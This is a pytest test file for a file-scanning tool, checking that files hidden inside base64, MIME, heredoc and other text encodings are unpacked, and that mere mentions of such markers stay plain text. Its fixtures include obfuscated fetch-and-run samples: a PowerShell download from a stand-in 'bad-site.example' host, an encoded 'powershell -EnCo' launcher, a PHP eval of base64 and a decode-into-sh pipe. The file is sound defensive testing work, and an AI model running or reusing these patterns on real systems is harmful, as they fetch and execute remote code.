import base64
import binascii
import gzip
import json

import pytest

from luduan_tools.archives.compressed import zstd
from luduan_tools.formats import FORMATS
from luduan_tools.scan.sniff import sniff
from tests.support.archives import PNG, make_mail, make_zip, prose

ZIP, TEXT = make_zip(), prose("carrier")
PACKED = gzip.compress(TEXT, mtime=0)
SCRIPT = b"iwr http://bad-site.example/a1"
WIDE = SCRIPT.decode().encode("utf-16le")
PART = (
    b"A copy follows.\n\nContent-Transfer-Encoding: %b\nContent-Type: text/plain\n\n%b\n--end--\n"
)


@pytest.mark.parametrize(
    ("data", "content"),
    [
        (b'<a href="data:application/zip;base64,%b">' % base64.b64encode(ZIP), ZIP),
        (b"-----BEGIN X-----\n%b-----END X-----\n" % base64.encodebytes(ZIP), ZIP),
        (b"cat <<EOF\n%bEOF\n" % base64.encodebytes(PACKED + b"x"), PACKED + b"x"),
        (json.dumps({"file": base64.encodebytes(ZIP).decode()}).encode(), ZIP),
        (base64.urlsafe_b64encode(PACKED), PACKED),
        (b"1234\n" + make_mail({"a.zip": ZIP}), ZIP),
        (PART % (b"base64", base64.encodebytes(TEXT)), TEXT),
        (PART % (b"quoted-printable", b"bad-si=\nte.example"), b"bad-site.example"),
        (b"#!/bin/sh\nexit\n" + zstd.compress(TEXT), TEXT),
        (b"powershell -w 1 -EnCo %b\nexit\n" % base64.b64encode(WIDE), WIDE),
        (b"[Convert]::FromBase64String('%b')" % base64.b64encode(SCRIPT), SCRIPT),
        (b'<?php eval(base64_decode("%b"));' % base64.b64encode(SCRIPT), SCRIPT),
        (b"echo %b | base64 --decode | sh" % base64.b64encode(SCRIPT), SCRIPT),
        (SCRIPT.decode().encode("utf-32"), SCRIPT),
        (f"\ufeff{SCRIPT.decode()}".encode("utf-32be"), SCRIPT),
    ],
    ids=range(15),
)
def test_a_file_within_text_becomes_a_member(run_tool, data, content):
    ran = run_tool("unpack", data)
    assert ran.conclusive
    assert content in dict(ran.contents).values()


@pytest.mark.parametrize(
    "inner",
    [
        b"%PDF-1.7\n1 0 obj\n",
        b"\x04\x22\x4d\x18\x64\x40\xa7",
        b"begin 600 a\n" + binascii.b2a_uu(TEXT[:45]),
    ],
)
def test_what_has_no_reader_is_passed_on_and_not_taken_for_plain(run_tool, inner):
    (content,) = dict(run_tool("unpack", PNG + bytes(2000) + inner).contents).values()
    assert FORMATS[sniff(content)].opaque


@pytest.mark.parametrize(
    "text",
    [
        b'if (text.startsWith("UEsDB")) {}',
        b"Note that Content-Transfer-Encoding: base64 is the usual header.\n\n" + TEXT,
        b"data:image/png;base64," + base64.b64encode(PNG + TEXT),
        b"grep -e SomeVeryLongIdentifierInCamelCase; echo AnotherVeryLongIdentifier | wc; atob(x)",
    ],
    ids=range(4),
)
def test_the_mention_of_a_mark_leaves_text_plain(text):
    assert sniff(text) == "text"
